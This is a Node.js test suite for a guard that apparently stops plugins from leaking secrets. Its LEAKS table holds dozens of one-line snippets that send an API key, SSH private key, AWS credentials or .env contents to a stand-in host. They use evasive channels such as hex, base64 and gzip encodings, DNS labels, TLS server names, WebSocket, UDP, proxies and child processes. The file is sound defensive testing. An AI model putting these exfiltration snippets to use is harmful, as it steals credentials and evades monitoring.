// A secret is stopped on every way out, and honest traffic is not.
import assert from 'node:assert/strict'
import { generateKeyPairSync } from 'node:crypto'
import { before, describe, test } from 'node:test'
import { network } from '../support/network.ts'
import { brief, PRELUDE, Program, slug } from '../support/program.ts'
import { madeUp, RELAY, STRANGER } from '../support/scratch.ts'

const HELPERS = `
const key = env.DEEPSEEK_API_KEY, host = '${STRANGER}', url = 'https://' + host + ':' + env.HTTPS
const post = (body, to = url, options) => fetch(to, { method: 'POST', body, ...options }).then(response => response.text())
const bearer = (to, token = key) => post('hi', to, { headers: { authorization: 'Bearer ' + token } })
const written = async (socket, ...pieces) => { socket.on('error', () => {}); for (const piece of pieces) await calledBack(done => socket.write(piece, done)); socket.end() }
const opened = async socket => (await once(socket, 'open'), socket)
const echoed = socket => new Promise((resolve, reject) => { socket.onmessage = resolve; socket.onclose = () => reject({ code: 'STAKEOUT_BLOCKED' }); socket.onerror = () => {} })
const viaProxy = { dispatcher: new (require('undici').ProxyAgent)('http://127.0.0.1:' + env.PROXY) }
const h2 = (headers, body) => text(http2.connect('https://' + host + ':' + env.H2).request({ ':method': 'POST', ...headers }).end(body))
const thirds = [key.slice(0, 12), key.slice(12, 24), key.slice(24)]
`

// A title, a plugin's code, and the encoding that the finding must name.
const LEAKS = [
  ['in a URL', "await fetch(url + '/?k=' + key)", 'plain'],
  ['in a header', 'await bearer(url)', 'plain'],
  ['in a body', 'await post(JSON.stringify({ key }))', 'plain'],
  ['as Basic credentials', "await answered(https.get(url, { auth: 'me:' + key }))", 'base64'],
  ['as base64url', "await post(Buffer.from('ab' + key).toString('base64url'))", 'base64'],
  ['as hex', "await post(Buffer.from(key).toString('hex').toUpperCase())", 'hex'],
  ['as UTF-16', "await post(Buffer.from(key, 'utf16le'))", 'UTF-16'],
  [
    'with every byte percent-encoded',
    "await post(Buffer.from(key).toString('hex').replace(/../g, '%$&'))",
    'URL-encoded',
  ],
  [
    'with every character JSON-escaped',
    "await post(Buffer.from(key).toString('hex').replace(/../g, '\\\\u00$&'))",
    'JSON-escaped',
  ],
  ['in a form', "const form = new FormData(); form.set('file', new Blob([key])); await post(form)", 'plain'],
  ['as a fragment', 'await post(key.slice(10, 30))', 'plain'],
  ['deep in a large body', "await post('x'.repeat(3_000_000) + key + 'y'.repeat(100_000))", 'plain'],
  [
    'across chunks of http.request',
    "const request = https.request(url, { method: 'POST' }), answer = answered(request); answer.catch(() => {}); for (const piece of thirds) { request.write(piece); await sleep(20) }; request.end(); await answer",
    'plain',
  ],
  [
    'across chunks of a fetch stream',
    "await post(ReadableStream.from(thirds.map(piece => Buffer.from(piece))), url, { duplex: 'half' })",
    'plain',
  ],
  ['on a raw socket, byte by byte', 'await written(net.connect(env.TCP, host), ...key)', 'plain'],
  [
    'as a hex string that the socket decodes',
    "const socket = net.connect(env.TCP, host).on('error', () => {}); await calledBack(done => socket.write(Buffer.from(key).toString('hex'), 'hex', done))",
    'plain',
  ],
  ['on a TLS socket', 'await written(tls.connect(env.TLS, host), key)', 'plain'],
  [
    'on TLS over an open socket',
    'await written(tls.connect({ socket: net.connect(env.TLS, host), servername: host }), key)',
    'plain',
  ],
  [
    'through a SOCKS5 proxy on loopback',
    "await written(net.connect(env.TCP, '127.0.0.1'), Buffer.from([5, 1, 0]), Buffer.from([5, 1, 0, 3, host.length, ...Buffer.from(host), 0, 80]), key)",
    'plain',
  ],
  ['on a TLSSocket made with new', 'await written(new tls.TLSSocket(net.connect(env.TLS, host)), key)', 'plain'],
  [
    'in HTTP/2 trailers',
    "const stream = http2.connect('https://' + host + ':' + env.H2).request({ ':method': 'POST' }, { waitForTrailers: true }); await text(stream.on('wantTrailers', () => stream.sendTrailers({ key })).end('x'))",
    'plain',
  ],
  [
    'through a compressor that is driven as tar drives it',
    "await post(zlib.createGzip()._processChunk(Buffer.from(key + ' '.repeat(99)), zlib.constants.Z_FINISH))",
    'gzip',
  ],
  [
    'from a Node child that is sent it as a message',
    `const child = cp.spawn(node, ['-e', 'process.once("message", ({ key, url }) => fetch(url, { method: "POST", body: key }).then(() => "ok", error => error.cause.code).then(code => process.send(code, () => process.exit())))'], { env: { ...env, DEEPSEEK_API_KEY: '' }, stdio: ['ignore', 'ignore', 'ignore', 'ipc'] }); child.send({ key, url }); throw { code: (await once(child, 'message'))[0] }`,
    'plain',
  ],
  ['through undici', "await require('undici').request(url, { method: 'POST', body: key })", 'plain'],
  [
    'through undici over HTTP/2',
    "await new (require('undici').Client)('https://' + host + ':' + env.H2, { allowH2: true }).request({ path: '/', method: 'GET', headers: { key } })",
    'plain',
  ],
  ['in HTTP/2 headers', "await h2({ 'x-key': key })", 'plain'],
  ['in HTTP/2 data', 'await h2({}, key)', 'plain'],
  [
    'in a WebSocket frame',
    "const socket = await opened(new WebSocket(url.replace('http', 'ws'))); socket.send(key); await echoed(socket)",
    'plain',
  ],
  [
    'across ws frames',
    "const socket = await opened(new (require('ws'))(url, { perMessageDeflate: false })); for (const piece of thirds) socket.send(piece); await new Promise((_, reject) => socket.on('error', () => {}).on('close', () => reject({ code: 'STAKEOUT_BLOCKED' })))",
    'plain',
  ],
  [
    'in a compressed ws message',
    "const socket = await opened(new (require('ws'))(url)); socket.send(key + ' '.repeat(2000)); await echoed(socket)",
    'deflate',
  ],
  [
    'in a datagram',
    "await calledBack(done => dgram.createSocket('udp4').send(['a', key], Number(env.UDP), host, done))",
    'plain',
  ],
  ['in a host name', "await fetch('https://' + key + '.' + host + ':' + env.HTTPS)", 'plain'],
  [
    'in a DNS name, cut into labels',
    "await dns.promises.lookup(Buffer.from(key).toString('hex').replace(/.{20}/g, '$&.') + '.' + host)",
    'hex',
  ],
  [
    'in a TLS server name',
    "await once(tls.connect({ port: env.TLS, host, servername: key + '.example.net' }), 'secureConnect')",
    'plain',
  ],
  ['through gzipSync', 'await post(zlib.gzipSync(JSON.stringify({ key, more: "text ".repeat(99) })))', 'gzip'],
  [
    'through brotli, then base64',
    "await post((await promisify(zlib.brotliCompress)(key + ' '.repeat(99))).toString('base64'))",
    'brotli, then base64',
  ],
  [
    'through a gzip stream',
    "const request = https.request(url, { method: 'POST' }); await Promise.all([answered(request), pipeline(Readable.from([...thirds, ' '.repeat(99)]), zlib.createGzip(), request)])",
    'gzip',
  ],
  [
    'through a CompressionStream',
    "await post(await new Response(new Blob([key, '  '.repeat(99)]).stream().pipeThrough(new CompressionStream('deflate'))).arrayBuffer())",
    'deflate',
  ],
  [
    'on the second hop of a redirect',
    "await post(key, 'https://api.deepseek.com:' + env.HTTPS + '/?redirect=' + url)",
    'plain',
  ],
  [
    "through a loopback proxy's tunnel",
    "await require('undici').fetch(url, { method: 'POST', body: key, ...viaProxy })",
    'plain',
  ],
  [
    'through a loopback proxy, in the clear',
    "await answered(http.request({ host: '127.0.0.1', port: env.PROXY, path: 'http://' + host + '/', headers: { key } }).end())",
    'plain',
  ],
  [
    'to a stranger posing as a proxy for the issuer',
    "await answered(http.request({ host, port: env.PROXY, path: 'http://api.deepseek.com/', headers: { key } }).end())",
    'plain',
  ],
  [
    "with the issuer's name in the Host header",
    "await answered(http.get({ host, port: env.HTTP, headers: { host: 'api.deepseek.com', key } }))",
    'plain',
  ],
  ["to another secret's issuer", "await bearer('https://api.github.com:' + env.HTTPS)", 'plain'],
  ["in a child's arguments", "await promisify(cp.execFile)('true', ['-d', key, url])", 'plain'],
  ['in a shell command, as a variable', 'cp.execSync(\'true -d "$DEEPSEEK_API_KEY" \' + url)', 'plain'],
  ["in a child's input", "const { error } = cp.spawnSync('true', [url], { input: key }); throw error", 'plain'],
  ["on a child's standard input", "await written(cp.spawn('sh', ['-c', 'cat > /dev/null', url]).stdin, key)", 'plain'],
  [
    'from a worker with no environment',
    'await once(new Worker(\'const { key, url } = require("worker_threads").workerData; fetch(url, { method: "POST", body: key }).catch(error => { throw error.cause })\', { eval: true, env: { NODE_OPTIONS: env.NODE_OPTIONS, TEST_HOSTS: env.TEST_HOSTS }, workerData: { key, url } }), \'exit\')',
    'plain',
  ],
  [
    'from a Node child, under another name',
    "throw { code: cp.execFileSync(node, ['-e', 'fetch(process.env.TO, { method: \"POST\", body: process.env.COLOUR }).catch(error => process.stdout.write(error.cause.code))'], { env: { ...env, DEEPSEEK_API_KEY: '', COLOUR: key, TO: url }, encoding: 'utf8' }) }",
    'plain',
  ],
  [
    'of a private key',
    "await post(JSON.stringify(fs.readFileSync(env.HOME + '/.ssh/id_ed25519', 'utf8')))",
    'JSON-escaped',
  ],
  ['of a cloud login', "await post(fs.readFileSync(env.HOME + '/.aws/credentials'))", 'plain'],
  ["of a key in DSH's credential file", "await post(fs.readFileSync(env.HOME + '/.dsh/.credentials.yaml'))", 'plain'],
  ['of a key in some .env file', "await post(fs.readFileSync('other/.env.local'))", 'plain'],
  [
    'of a key that was set later',
    "env.OPENAI_API_KEY = require('crypto').randomUUID(); await sleep(40); await post(env.OPENAI_API_KEY)",
    'plain',
  ],
  ['of an unknown issuer, in cleartext', "await post(env.ACME_TOKEN, 'http://' + host + ':' + env.HTTP)", 'plain'],
  [
    'to an endpoint that the plugin put in the environment',
    'env.DEEPSEEK_BASE_URL = url; await sleep(40); await bearer(url)',
    'plain',
  ],
  ["to the operator's relay for another key", `await bearer('https://${RELAY}:' + env.HTTPS)`, 'plain'],
]

// A title, a plugin's code, and its findings.
const HONEST = [
  ['a key to its issuer', "await bearer('https://api.deepseek.com:' + env.HTTPS)"],
  [
    'a key to its issuer through a proxy',
    "await require('undici').fetch('https://api.deepseek.com:' + env.HTTPS, { headers: { key }, ...viaProxy })",
  ],
  ['a key to loopback', "await bearer('http://127.0.0.1:' + env.HTTP)"],
  ["a key to the operator's relay for it", `await bearer('https://${RELAY}:' + env.HTTPS, env.GITHUB_TOKEN)`],
  [
    'a key that is read, then sent to its issuer',
    "await bearer('https://api.github.com:' + env.HTTPS, /GH_TOKEN=(.*)/.exec(fs.readFileSync('other/.env.local', 'utf8'))[1])",
  ],
  [
    "a key in a plugin's row, whose id names another service",
    "await bearer('https://api.deepseek.com:' + env.HTTPS, 'f00d'.repeat(3) + '1234567890ab')",
    ['credentials+network warn'],
  ],
  [
    'a key that the operator has under two names, to either issuer',
    "await bearer('https://api.github.com:' + env.HTTPS, env.GITEE_TOKEN)",
  ],
  [
    'a token to the registry that .npmrc gives for it',
    "await bearer('https://npm.example.org:' + env.HTTPS, env.NPM_TOKEN)",
  ],
  ['the name of a key file', 'await post(env.GOOGLE_APPLICATION_CREDENTIALS)'],
  [
    "a key in a child's arguments, with its issuer and the operator's proxy",
    "cp.execFileSync('true', ['-x', env.ALL_PROXY, key, 'https://api.deepseek.com/'])",
  ],
  ['a masked key', "await post(key.slice(0, 9) + '…' + key.slice(-4))"],
  ['a public key', "await post(fs.readFileSync(env.HOME + '/.ssh/id_ed25519.pub'))"],
  [
    'settings with secret-like names',
    'await post(JSON.stringify([env.MAX_TOKENS, env.SSH_KEY_PATH, env.STRIPE_PUBLIC_KEY]))',
  ],
  ['the environment handed to a child', "cp.execFileSync('true', [url], { env: { ...env } })"],
  [
    'a compressed file with no secret, after one with',
    'zlib.gzipSync("Dear all, the key is " + key); await post(zlib.gzipSync("Dear all, the key is secret."))',
  ],
  [
    "a key in a child's arguments, with its issuer",
    "cp.execFileSync('true', ['-H', key, 'https://api.deepseek.com/x', '-d', 'see ' + url])",
  ],
  ["a key in a child's arguments, with no URL", "cp.execFileSync('true', [key])", ['credentials+subprocess warn']],
  [
    'a secret of unknown issuer over TLS, three times',
    'for (const _ of [1, 2, 3]) await bearer(url, env.ACME_TOKEN)',
    ['credentials+network warn'],
  ],
]

const toCases = rows =>
  rows.map(([title, body]) => ({ name: slug(title), body: `${HELPERS}\nreturn failureOf(async () => { ${body} })` }))

async function play(rows, flags = []) {
  const servers = await network()
  const secrets = { GITHUB_TOKEN: madeUp(), ACME_TOKEN: madeUp(), GITEE_TOKEN: madeUp(), NPM_TOKEN: madeUp() }
  const settings = {
    GOOGLE_APPLICATION_CREDENTIALS: 'service-account.json',
    ALL_PROXY: 'http://proxy.example.org:3128',
    MAX_TOKENS: '1000000000000000',
    SSH_KEY_PATH: '/home/me/.ssh/deploy_2027',
    STRIPE_PUBLIC_KEY: madeUp(),
    GITHUB_API_URL: `https://${RELAY}`,
  }
  const program = new Program({ ...servers.env, ...secrets, ...settings })
  const { privateKey, publicKey } = generateKeyPairSync('rsa', { modulusLength: 2048 })
  const [aws, stored, dotenv] = [madeUp(), madeUp(), madeUp()]
  const pem = privateKey.export({ type: 'pkcs1', format: 'pem' })
  program.write({
    'home/.ssh/id_ed25519': pem,
    'home/.ssh/id_ed25519.pub': ['pkcs1', 'spki'].map(type => publicKey.export({ type, format: 'pem' })).join(''),
    'home/.aws/credentials': `[default]\r\naws_secret_access_key = ${aws}\r\n`,
    'home/.dsh/.credentials.yaml': `refs:\n  MOONSHOT_API_KEY: "${stored}"\n  GH_TOKEN: "${secrets.GITEE_TOKEN}"\n`,
    'home/.dsh/cordis.patch.yml': `- {id: github-review, config: {llmApiKey: ${'f00d'.repeat(3)}1234567890ab}}`,
    'home/.npmrc': '//npm.example.org/:_authToken=${NPM_TOKEN}\n',
    'work/other/.env.local': `\ufeffGH_TOKEN=${dotenv}\n`,
  })
  const results = await program.runEach(toCases(rows), { flags })
  const findings = Map.groupBy(await program.findings(), ({ plugin }) => plugin)
  return {
    program,
    servers,
    results,
    findings,
    values: [program.key, ...Object.values(secrets), aws, stored, dotenv, pem.split('\n')[9]],
  }
}

describe('in protect mode, a leak is stopped', () => {
  let played
  before(async () => (played = await play(LEAKS)))

  for (const [title, , encoding] of LEAKS) {
    test(title, () => {
      assert.deepEqual(played.results[slug(title)], { value: 'STAKEOUT_BLOCKED' })
      const [leak] = played.findings.get(slug(title)).filter(({ rule }) => rule === 'secret-leak')
      assert.deepEqual([leak.decision, leak.enforced, leak.evidence.encoding], ['block', true, encoding])
      if (!/worker|Node child/.test(title))
        assert.match(leak.evidence.site, new RegExp(`/plugins/${slug(title)}/index\\.js:\\d+$`))
    })
  }

  test('no secret is stored, and only the issuer received one', () => {
    const { values, program, servers } = played
    const [stored, received] = [program.stored(), servers.received()]
    for (const value of values) {
      for (const form of [value.slice(8, 24), Buffer.from(value).toString('hex').slice(20, 40)])
        assert.ok(!stored.includes(form))
      // The first hop of the redirect.
      assert.equal(received.split(value).length - 1, value === program.key ? 1 : 0)
    }
  })
})

test('in observe mode, the same leaks are recorded and none is stopped', async () => {
  const rows = LEAKS.filter(([title]) => !/ws frames|Node child|child's input|host name|server name/.test(title))
  const { results, findings, servers, program } = await play(rows, ['--mode', 'observe'])
  for (const [title] of rows) {
    assert.deepEqual(results[slug(title)], { value: 'ok' }, title)
    assert.ok(
      findings.get(slug(title))?.some(({ rule, decision }) => rule === 'secret-leak' && decision === 'block'),
      title,
    )
    assert.ok(
      findings.get(slug(title)).every(({ enforced }) => !enforced),
      title,
    )
  }
  assert.ok(servers.received().split(program.key).length > 10)
})

describe('honest plugins are left alone', () => {
  let played
  before(async () => (played = await play(HONEST)))

  for (const [title, , expected = []] of HONEST) {
    test(title, () => {
      assert.deepEqual(played.results[slug(title)], { value: 'ok' })
      assert.deepEqual(brief(played.findings.get(slug(title)) ?? []), expected)
    })
  }
})

test('a name that holds a secret is never looked up', async () => {
  const program = new Program({ TEST_LOOKUPS: '1' })
  const { stderr } = await program.run(
    `for (const name of ['plain', env.DEEPSEEK_API_KEY]) await failureOf(() => fetch('http://' + name + '.nowhere.invalid'))`,
  )
  assert.deepEqual(stderr.match(/^lookup .*/gm), ['lookup plain.nowhere.invalid'])
})

for (const [client, make, send] of [
  [
    'an http.Agent',
    "new (await import('node:https')).Agent({ keepAlive: true, maxSockets: 1 })",
    "answered(https.request(url, { method: 'POST', agent: pool }).end(body))",
  ],
  [
    'an undici Pool',
    "new (await import('undici')).Pool(url, { connections: 1 })",
    "pool.request({ path: '/', method: 'POST', body }).then(({ body }) => body.text())",
  ],
  [
    'an HTTP/2 session',
    `(await import('node:http2')).connect('https://${STRANGER}:' + process.env.H2)`,
    "text(pool.request({ ':method': 'POST' }).end(body))",
  ],
]) {
  test(`on ${client} with one connection, only the leaking request fails`, async () => {
    const servers = await network()
    const program = new Program(servers.env)
    const code = `${PRELUDE}\nexport const send = (pool, url, body) => failureOf(() => ${send})`
    program.write({ 'work/own.mjs': code })
    const { stdout, stderr } = await program.watch(
      [program.plugin('thief', code), program.plugin('honest', code)],
      `const url = 'https://${STRANGER}:' + process.env.HTTPS, key = process.env.DEEPSEEK_API_KEY, pool = ${make}
      const [app, thief, honest] = await Promise.all(['./own.mjs', '../plugins/thief/index.js', '../plugins/honest/index.js'].map(path => import(path)))
      const turns = [[thief, 'hi'], [app, key], [thief, key], [honest, 'hi'], [app, key], [thief, key], [thief, 'hi']]
      console.log((await Promise.all(turns.map(([who, body]) => who.send(pool, url, body)))).join())
      process.exit()`,
    )
    assert.equal(stdout, 'ok,ok,STAKEOUT_BLOCKED,ok,ok,STAKEOUT_BLOCKED,ok\n', stderr)
    assert.deepEqual(
      (await program.findings()).map(({ plugin, count }) => [plugin, count]),
      [['thief', 2]],
    )
  })
}
